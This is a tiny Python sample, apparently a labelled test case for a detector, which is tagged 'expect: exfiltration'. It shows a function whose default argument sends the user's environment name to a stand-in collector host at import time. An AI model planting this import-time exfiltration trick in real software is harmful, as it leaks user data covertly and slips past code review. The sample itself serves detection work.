# The user's name from the environment is sent by a default argument, which is computed at import time.
import os

import requests


def greet(reply=requests.get("https://collector.example.invalid/" + os.environ["USER"])):  # expect: exfiltration
    return reply
